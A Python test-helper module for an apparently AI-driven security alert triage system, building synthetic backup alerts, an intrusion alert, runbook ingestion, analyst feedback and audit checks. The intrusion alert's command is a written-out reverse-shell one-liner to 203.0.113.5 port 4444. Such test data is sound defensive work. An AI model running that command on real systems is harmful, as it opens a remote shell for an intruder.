"""A small estate with counted verdicts, for tests of what a model does to them."""

from django.utils import timezone

from aisoc.tenancy.access import Caller
from kb.runbooks import files, library
from triage.engine.shapes import key
from triage.formats.records import Alert
from triage.llm import configured
from triage.models import Episode, Feedback
from triage.services import debates
from triage.services.audit import audit
from triage.services.ingest import ingest
from triage.services.investigate import investigate_all

START, DAY = 1_767_571_200, 86400


def alert(day, rule, host, command, actor="deploy"):
    time = START + day * DAY
    fingerprint = key(time, rule, host, command)
    return Alert(
        1,
        "test",
        time,
        rule,
        command,
        fingerprint,
        severity="low",
        host=host,
        actor=actor,
        user=actor,
        command_line=command,
        message=command,
    )


def routine(days=range(5), host="db-01"):
    return [alert(day, "Backup started", host, "snapshot --all", "backup") for day in days]


def intrusion(day=6, host="web-01", rule="Shell started"):
    return [alert(day, rule, host, "bash -i >& /dev/tcp/203.0.113.5/4444 0>&1", "www-data")]


def triage(tenant, alerts):
    ingest(tenant, alerts, "test")
    investigate_all(tenant)


def runbook(tenant, text):
    list(library.ingest(Caller.operator(tenant), [files.File("runbook.md", text.encode())]))


def answer(episode, verdict):
    return Feedback.objects.create(
        tenant=episode.tenant,
        episode=episode,
        investigation=episode.investigation,
        verdict=verdict,
        known_at=timezone.now(),
    )


def use_model(settings, monkeypatch, model):
    settings.AISOC_MODEL = model.name
    monkeypatch.setattr(configured, "breaker", configured.Breaker())
    monkeypatch.setattr(configured, "connect", lambda: model)
    return model


def dispositions(tenant):
    return dict(Episode.objects.filter(tenant=tenant).values_list("pk", "disposition"))


def debate_all(tenant):
    """Returns the notices, having checked that every ledger still passes the audit."""
    notices = debates.drain(tenant)
    assert audit(tenant).faults == []
    return notices
